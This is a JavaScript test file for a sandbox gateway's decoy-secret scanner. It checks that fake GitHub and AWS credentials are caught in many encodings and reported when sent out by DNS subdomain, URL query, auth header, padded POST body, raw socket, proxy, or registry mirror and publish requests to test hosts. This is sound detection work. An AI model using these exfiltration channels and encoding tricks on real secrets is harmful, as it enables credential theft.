import fc from "fast-check";
import { expect, test } from "vitest";
import { createScanners } from "../../../src/gateway/decoys.js";
import { fakeRegistry, serve } from "../../support/fake-registry.js";
import { fakeDialler, openSession, untilClosed } from "../../support/gateway.js";

const TOKEN = "ghp_Zk3vQ9xT1mB7wLp0Ys5RdHc8Nf2Ju6GaEi4O";
const KEY = "q7/Wd+2LmXz9RbT4vK1sYe8HnC3uJf6PaG0oDi5B";
const decoys = [
  { name: "$GITHUB_TOKEN", value: TOKEN },
  { name: "~/.aws/credentials", value: KEY },
];

test("a decoy is seen in any encoding, after any text, however the message is cut", () => {
  const encodings = fc.constantFrom(
    (bytes) => bytes.toString("latin1"),
    (bytes) => bytes.toString("hex").toUpperCase(),
    (bytes) => bytes.toString("base64").replace(/.{20}/g, "$&\n"),
    (bytes) => bytes.toString("base64url").toLowerCase().replace(/.{7}/g, "$&."),
    (bytes) => encodeURIComponent(bytes.toString("base64")),
    (bytes) => bytes.toString("hex").replace(/../g, "%$&"),
  );
  const holds = fc.property(
    fc.constantFrom(...decoys),
    fc.string(),
    encodings,
    fc.integer({ min: 1, max: 90 }),
    (decoy, before, encode, size) => {
      const scan = createScanners(decoys)();
      const pieces = encode(Buffer.from(`${before}=${decoy.value}"}`)).match(new RegExp(`.{1,${size}}`, "gs"));
      expect([...new Set(pieces.flatMap(scan))]).toEqual([decoy.name]);
    },
  );
  fc.assert(holds, { seed: 1, numRuns: 300 });
});

test("other text is no decoy", () => {
  const scanners = createScanners([...decoys, { name: "empty", value: "" }]);
  fc.assert(
    fc.property(fc.string({ size: "large" }), (text) => scanners()(`ghp_${text}`).length === 0),
    { seed: 1 },
  );
});

test("a decoy is reported wherever it leaves in the clear", async () => {
  const server = await serve((request, response) => request.resume().on("end", () => response.end()));
  const dialler = fakeDialler({ "allowed.test": ["11.0.0.1"] }, { 80: server.port });
  const { session, request, connect } = await openSession({ decoys, dialler, network: { allow: ["allowed.test"] } });
  const part = `${Buffer.from(TOKEN).toString("hex").slice(0, 60)}.dns.test`;
  const body = `${"x".repeat(200_000)}${btoa(JSON.stringify({ KEY }))}`;
  session.lookup(part);
  await expect(request("url.test:80", `/?t=${TOKEN}`)).rejects.toThrow();
  await expect(
    request("header.test:80", "/", { headers: { authorization: `Basic ${btoa(`x:${TOKEN}`)}` } }),
  ).rejects.toThrow();
  await expect(request("body.test:80", "/", { method: "POST", body })).rejects.toThrow();
  await untilClosed(connect("raw.test:443").end(`${TOKEN}\n`));
  session.enter("test");
  await request("allowed.test:80", "/", { method: "POST", body });
  await request("proxy", `http://proxied.test/${TOKEN}`);
  expect(session.secretAccess().map(({ decoy, how, phase, host }) => `${decoy} ${how} ${phase} ${host}`)).toEqual([
    `$GITHUB_TOKEN dns install ${part}`,
    "$GITHUB_TOKEN request install url.test",
    "$GITHUB_TOKEN request install header.test",
    "~/.aws/credentials request install body.test",
    "$GITHUB_TOKEN request install raw.test",
    "~/.aws/credentials request test allowed.test",
    "$GITHUB_TOKEN request test proxied.test",
  ]);
});

test("a decoy in a mirror URL or an attempt to publish is reported, and goes no further", async () => {
  const registry = await fakeRegistry();
  const { session, mirror } = await openSession({ decoys, user: `registry=${registry.url}` });
  const headers = { authorization: `Bearer ${KEY}` };
  expect((await mirror(`/x-${Buffer.from(TOKEN).toString("hex")}`)).status).toBe(404);
  expect(registry.seen).toEqual([]);
  await mirror("/a", { headers });
  expect(session.secretAccess().map(({ decoy }) => decoy)).toEqual(["$GITHUB_TOKEN"]);
  await mirror("/a", { method: "PUT", headers });
  expect(session.secretAccess().map(({ decoy }) => decoy)).toEqual(["$GITHUB_TOKEN", "~/.aws/credentials"]);
});
